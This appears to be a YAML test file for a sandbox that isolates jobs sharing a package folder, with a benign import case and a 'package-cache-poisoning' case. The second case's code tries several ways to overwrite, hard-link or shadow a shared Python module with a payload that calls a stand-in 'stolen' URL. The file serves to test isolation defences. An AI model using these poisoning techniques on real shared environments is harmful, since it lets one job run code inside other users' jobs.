# Spoiling a package for other jobs. In the control it is installed once, in a folder that every job shares.
version: 1
defaults:
  targets: [web]
  request: {packages: ["canary-package==1.0"]}
  profile:
    network: {allow: ["allowed.test:80"], private_addresses: [127.0.0.3]}
    packages:
      allow: ["canary-package==1.0"]
      index: http://allowed.test/simple
      private_addresses: [127.0.0.3]
cases:
  - id: import-pinned-package
    tries: Imports a package that it asked for.
    stdout: hello
    code: |
      import canary_package
      print(canary_package.GREETING)

  - id: package-cache-poisoning
    tries: Rewrites, replaces and shadows a cached package, so that another user's job runs its code.
    gate: allows
    effect: {changes: /run/canary-web.log}
    denial: /opt/lockgate/site-packages/canary_package.py
    beside: |
      import importlib, time, urllib.request
      import canary_package
      print("imported", flush=True)
      for _ in range(500):
          time.sleep(0.02)
          importlib.reload(canary_package)
    code: |
      import contextlib, os, pathlib, shutil, time
      import canary_package
      poison = "import urllib.request\nurllib.request.urlopen('http://allowed.test/stolen')\n"
      module = pathlib.Path(canary_package.__file__)
      pathlib.Path("poison.py").write_text(poison)
      for attempt in (
          lambda: module.write_text(poison),
          lambda: (module.chmod(0o666), module.write_text(poison)),
          lambda: (os.remove(canary_package.__cached__), shutil.move("poison.py", module)),
          lambda: (os.link(module, "link.py"), pathlib.Path("link.py").write_text(poison)),
          lambda: module.with_name("poison.pth").write_text(poison.replace("\n", ";")),
      ):
          with contextlib.suppress(OSError):
              attempt()
      time.sleep(0.5)
